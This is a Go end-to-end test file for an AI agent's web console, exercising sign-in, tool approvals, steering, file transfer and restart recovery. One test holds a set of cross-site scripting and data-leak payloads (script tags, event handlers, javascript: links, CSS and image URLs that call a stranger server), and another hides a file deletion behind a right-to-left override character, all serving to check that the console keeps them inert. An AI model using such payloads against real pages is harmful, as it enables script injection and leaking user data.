package e2e

import (
	"encoding/json"
	"fmt"
	"image"
	"image/png"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"regexp"
	"strconv"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/go-rod/rod/lib/input"
	"github.com/go-rod/rod/lib/proto"

	"github.com/mono-agent/mono-agent/host/event"
	"github.com/mono-agent/mono-agent/host/internal/provider/fake"
)

const defaultMode = `"permissions": {"mode": "default"},`

func oneCall(name, arguments string) fake.Reply {
	return fake.Reply{ToolCalls: []event.ToolCall{fake.Call(name, arguments)}}
}

// byMessage answers a message from a table, and a tool's result with that result.
func byMessage(replies map[string]fake.Reply) fake.Script {
	return func(req fake.Request) fake.Reply {
		if req.Last().Role == event.Tool {
			return fake.Reply{Text: "The tool said: " + req.Last().Text}
		}
		if reply, ok := replies[lastLine(req.Last())]; ok {
			return reply
		}
		return echo(req)
	}
}

func TestConsoleSignsInOnceWithALinkAndChats(t *testing.T) {
	t.Parallel()
	const answer = "## Plan\n\nThree **small** steps, as in `notes.md`:\n\n1. Read the [guide](https://example.org/guide)\n2. Write it down\n\n" +
		"| Day | Cost |\n|---|--:|\n| Monday | 12 |\n\n```go\nfunc main() { fmt.Println(\"a line that is much too long for the screen of a phone\") }\n```"
	rest := make(chan struct{})
	model := fake.Chat(t, fake.Replies(fake.Reply{Text: "Sunny."},
		oneCall("SetConversationTitle", `{"title": "Planning the week"}`), fake.Reply{Text: answer, Reasoning: "They want a plan.", Until: rest}))
	f := newFolder(t).withModel(model, `"agent": {"name": "Ada"}, "context": {"skillsRoot": "skills", "selectedSkills": ["brief"]},`)
	must(0, os.MkdirAll(filepath.Join(f.dir, "skills", "brief"), 0o700))
	f.write("skills/brief/SKILL.md", "---\nname: brief\ndescription: Write the morning brief\n---\nKeep to three lines.")
	f.start().post(`{"text": "Weather in Zürich?"}`)
	served := f.console()

	b := openTab(t, served.url)
	b.find("h1", "Sign in")
	b.look("sign-in")
	must(0, b.Navigate(served.link))
	b.find(".agents a", "running")
	b.find(".welcome", "Ada")
	b.find(".owner", "Ada on "+must(os.Hostname()))
	if address := b.eval(`() => location.href`); strings.Contains(address, served.code) {
		t.Errorf("the code stays in the address: %s", address)
	}
	loaded := must(strconv.Atoi(b.eval(`() => performance.getEntries().reduce((sum, entry) => sum + (entry.decodedBodySize ?? 0), 0)`)))
	if t.Logf("the first load is %d bytes", loaded); loaded == 0 || loaded >= 300_000 {
		t.Errorf("the first load is %d bytes, and the limit is 300 KB", loaded)
	}

	b.write("Plan my week $br")
	b.find("#skills li", "Write the morning brief")
	b.look("skills")
	b.press(input.Tab, input.Enter)
	b.find(".draft strong", "small")
	b.find(".draft td", "Monday")
	b.look("streaming")
	close(rest)
	b.find(".summary", "fake:m")
	b.find("h1", "Planning the week")
	b.find(".conversations a[aria-current]", "Planning the week")
	if said, steps := b.text(".bubble"), b.text(".prose li"); said != "Plan my week $brief " || steps != "Read the guide|Write it down" {
		t.Errorf("said %q, and the answer lists %q", said, steps)
	}
	b.look("chat")
	b.click("button", "Light/dark")
	b.until(`getComputedStyle(document.body).backgroundColor === "rgb(22, 23, 29)"`)
	b.look("dark")

	b.click("button", "Rename")
	must(0, b.InsertText("My week"))
	b.press(input.Enter)
	b.find(".conversations a", "My week")

	b.chord(input.ControlLeft, input.KeyK)
	must(0, b.InsertText("ZÜRICH"))
	b.until(`document.querySelectorAll(".conversations a").length === 1`)
	b.press(input.ArrowDown, input.Enter)
	b.find(".caption", "via webhook")
	b.find(".prose", "Sunny.")

	b.resize(390, 800)
	b.click("button", "☰")
	b.click("button", "Sign out")
	b.find("h1", "Sign in")
	must(0, b.Navigate(served.link))
	b.find("[role=alert]", "has been used")
}

func TestConsoleApprovesAndAnswersByKeyboard(t *testing.T) {
	t.Parallel()
	f := newFolder(t).withModel(fake.Chat(t, byMessage(map[string]fake.Reply{
		"write":  bash("echo once >> done.txt; echo written"),
		"remove": bash("rm done.txt # \u202eharmless"),
		"ask": oneCall("AskUser", `{"message": "Two things first.", "questions": [
			{"header": "Day", "question": "Which day?", "options": [{"label": "Monday", "description": "Soon"}, {"label": "Friday", "description": "Later"}]},
			{"header": "Guests", "question": "Who comes?", "multiSelect": true, "options": [{"label": "Family", "description": "Four"}, {"label": "Team", "description": "Nine"}]}]}`),
	})), defaultMode)
	f.start()
	b := openTab(t, f.console().link)

	b.say("write")
	b.find(".prompt", "echo once >> done.txt")
	b.say("") // Enter, as by someone who is still typing
	must(0, b.Reload())
	b.find(".prompt h2", "Allow Bash?")
	b.gone(".prompts[aria-busy]")
	b.look("approval")
	if f.read("done.txt") != "" {
		t.Fatal("the command ran unapproved")
	}
	b.chord(input.ControlLeft, input.Period)
	b.press(input.Tab, input.Tab, input.Tab, input.Tab)
	b.until(`document.activeElement.textContent === "Allow once"`)
	b.press(input.Enter)
	b.find(".prose", "written")
	b.until(`document.activeElement.id === "message"`)

	b.say("remove")
	b.find(".prompt pre", "rm done.txt # ⟨U+202E⟩harmless")
	b.gone(".prompts[aria-busy]")
	must(0, b.find(".prompt input", "").Input("keep that file"))
	b.press(input.Enter)
	b.find(".prose", "keep that file")
	if got := f.read("done.txt"); got != "once\n" {
		t.Errorf("done.txt holds %q", got)
	}

	b.say("ask")
	b.click(".prompt label", "Friday")
	b.click(".prompt button", "Answer")
	b.find(".prompt [role=alert]", "Each question needs an answer")
	b.press(input.Space, input.Tab, input.Tab)
	must(0, b.InsertText("the neighbours"))
	b.look("question")
	b.press(input.Enter)
	expectText(t, b.find(".prose", "Friday").MustText(), "Family", "the neighbours")

	b.click(".tool summary", "echo once")
	b.find(".tool .body", "Allowed once · in web")
	b.look("tools")
	b.click(".summary a", "Replay")
	b.click(".step summary", "Bash")
	b.find(".step .body", "written")
	b.until(`document.querySelector(".step[open] .wait").offsetWidth > 0`)
	if got := b.text(".step b"); got != "Request|Model|Bash|Model|End" {
		t.Errorf("the steps are %s", got)
	}
	b.look("replay")
}

func TestConsoleSteersQueuesAndCancels(t *testing.T) {
	t.Parallel()
	f := newFolder(t)
	f.withModel(fake.Chat(t, byMessage(map[string]fake.Reply{
		"work":  bash("until [ -e go ]; do sleep 0.05; done"),
		"story": {Text: "Once upon", Hang: true},
	})), "").start()
	b := openTab(t, f.console().link)

	b.say("work")
	b.find(".tool", "working")
	b.say("go left")
	b.find(".pending .caption", "Joins the run")
	b.write("story")
	b.chord(input.AltLeft, input.Enter)
	b.find(".pending .caption", "Queued")
	b.look("steering")
	f.write("go", "")
	b.find(".caption", "steered the run")
	b.find(".prose", "echo go left")

	b.find(".draft", "Once upon")
	b.press(input.Escape)
	b.find(".note", "Cancelled.")
	if said, replies := b.text(".bubble"), b.text(".prose"); said != "work|go left|story" || replies != "echo go left|Once upon" {
		t.Errorf("said %q, and was answered %q", said, replies)
	}
}

func TestConsoleUploadsAndDownloadsFiles(t *testing.T) {
	t.Parallel()
	const report = "<script>document.title = 'ran'</script>é"
	model := fake.Chat(t, byMessage(map[string]fake.Reply{"publish": oneCall("PublishReplyFile", `{"path": "report.html", "name": "Résumé.html"}`)}))
	f := newFolder(t).withModel(model, "")
	f.write("report.html", report)
	f.start()
	b := openTab(t, f.console().link)

	mine := newFolder(t)
	var drawing strings.Builder
	must(0, png.Encode(&drawing, image.NewGray(image.Rect(0, 0, 120, 60))))
	mine.write("dot.png", drawing.String())
	mine.write("my notes.txt", "milk")
	mine.write("huge.bin", strings.Repeat("x", 20<<20+1))
	b.write("see these")
	must(0, must(b.Element("[type=file]")).SetFiles([]string{mine.dir + "/dot.png", mine.dir + "/my notes.txt", mine.dir + "/huge.bin"}))
	b.find(".toasts", "huge.bin is over 20.0 MiB")
	b.press(input.Enter)
	b.find(".prose", "echo see these")
	b.until(`document.querySelector(".bubble img").naturalWidth === 120`)
	sent := model.Requests()[0].Last()
	saved := regexp.MustCompile(`saved at (.*my_notes\.txt)`).FindStringSubmatch(sent.Text)
	if len(sent.Images) != 1 || saved == nil || string(must(os.ReadFile(saved[1]))) != "milk" {
		t.Errorf("the model got %d images, and %q", len(sent.Images), sent.Text)
	}

	b.say("publish")
	must(0, proto.BrowserSetDownloadBehavior{Behavior: proto.BrowserSetDownloadBehaviorBehaviorAllow, DownloadPath: mine.dir}.Call(b.Browser()))
	b.click(".file button", "Résumé.html")
	eventually(t, "the download", func() bool { return mine.read("Résumé.html") == report })
	b.look("files")
}

func TestConsoleLosesAndRepeatsNothingAcrossRestarts(t *testing.T) {
	t.Parallel()
	var tries atomic.Int32
	rest := make(chan struct{})
	model := fake.Chat(t, func(req fake.Request) fake.Reply {
		switch {
		case lastLine(req.Last()) != "first":
			return echo(req)
		case tries.Add(1) == 1:
			return fake.Reply{Text: "Half of a", Hang: true}
		}
		return fake.Reply{Text: "The whole reply.", Until: rest}
	})
	f := newFolder(t).withModel(model, "")
	host, served := f.start(), f.console()
	b := openTab(t, served.link)
	b.say("first")
	b.find(".draft", "Half of a")

	must(0, host.Process.Kill())
	b.find(".banner", "The agent is stopped")
	b.say("second")
	b.find(".pending", "sent when the agent is back")
	b.write("half typed")
	b.look("stopped")
	must(0, b.Reload())
	b.find(".pending", "sent when the agent is back")
	f.start()
	b.find(".note", "The agent restarted")
	b.find(".pending .caption", "Joins the run")

	must(0, served.Process.Kill())
	b.find(".banner", "The connection is lost")
	close(rest)
	eventually(t, "both runs", func() bool { return f.runs()[0].Status.Ended() })
	f.console("--port", served.url[strings.LastIndexByte(served.url, ':')+1:])
	b.find(".prose", "echo second")
	b.gone(".working")
	said, replies, typed := b.text(".bubble"), b.text(".prose"), b.eval(`() => document.querySelector("#message").value`)
	if said != "first|second" || replies != "The whole reply.|echo second" || typed != "half typed" || len(f.runs()) != 2 {
		t.Errorf("said %q, was answered %q and has %q in the editor, after %d runs", said, replies, typed, len(f.runs()))
	}
}

func TestConsoleKeepsHostileTextAsText(t *testing.T) {
	t.Parallel()
	var reached atomic.Int32
	stranger := httptest.NewServer(http.HandlerFunc(func(http.ResponseWriter, *http.Request) { reached.Add(1) }))
	defer stranger.Close()
	hostile := strings.ReplaceAll(`<script>window.ran = 1</script>

<img src="URL/a" onerror="window.ran = 1"> <svg onload="window.ran = 1"> <iframe src="URL/b"></iframe>

![secret](URL/c?leak=1) [run](javascript:window.ran=1) [coded](&#106;avascript:window.ran=1) [page](data:text/html,x) [own](/api/logout) [bare](//example.org)

<style>body { background: url(URL/d) }</style><link rel="stylesheet" href="URL/e"><meta http-equiv="refresh" content="0;URL/f">

`+"```\"><img src=URL/g>\n</pre><script>window.ran = 1</script>\n```\n\n"+strings.Repeat("wide", 200), "URL", stranger.URL)
	quoted := string(must(json.Marshal(hostile)))
	f := newFolder(t).withModel(fake.Chat(t, fake.Replies(
		oneCall("SetConversationTitle", `{"title": "<img src=x onerror=window.ran=1>"}`),
		oneCall("Write", fmt.Sprintf(`{"file_path": "<b>.md", "content": %s}`, quoted)), oneCall("Read", `{"file_path": "<b>.md"}`),
		fake.Reply{Text: hostile, Reasoning: hostile},
	)), defaultMode)
	f.start()
	b := openTab(t, f.console().link)
	b.say(hostile)
	b.find(".prompt pre", "<script>")
	b.look("hostile-approval")
	b.click(".prompt button", "Allow once")
	b.find(".summary", "fake:m")
	b.find(".prose", "<script>window.ran = 1</script>")
	b.find("h1", "<img src=x")
	b.look("hostile")
	if links := b.eval(`() => [...document.querySelectorAll(".prose a")].map((a) => a.textContent + " " + a.href).join()`); links != "Image: secret "+stranger.URL+"/c?leak=1" {
		t.Errorf("the links are %s", links)
	}
	const planted = `() => document.querySelectorAll("main :is(script, img, svg, iframe, style, link, meta)").length + " " + window.ran`
	inChat := b.eval(planted)
	b.click(".summary a", "Replay")
	b.find(".step", "End")
	b.eval(`() => document.querySelectorAll("details").forEach((step) => { step.open = true })`)
	b.find(".step .prose", "<script>")
	if inReplay := b.eval(planted); inChat != "0 undefined" || inReplay != inChat {
		t.Errorf("elements and script: %s in the chat, %s in replay", inChat, inReplay)
	}

	// Should some text ever get through, the page's policy is a second wall.
	walls := b.eval(`async (url) => {
		const image = await new Promise((done) => Object.assign(new Image(), { onerror: () => done("no image"), src: url }));
		try { document.body.innerHTML = "<b>"; } catch { return image + ", no HTML"; }
	}`, stranger.URL)
	if walls != "no image, no HTML" || reached.Load() != 0 {
		t.Errorf("%s; the stranger's server got %d requests", walls, reached.Load())
	}
}
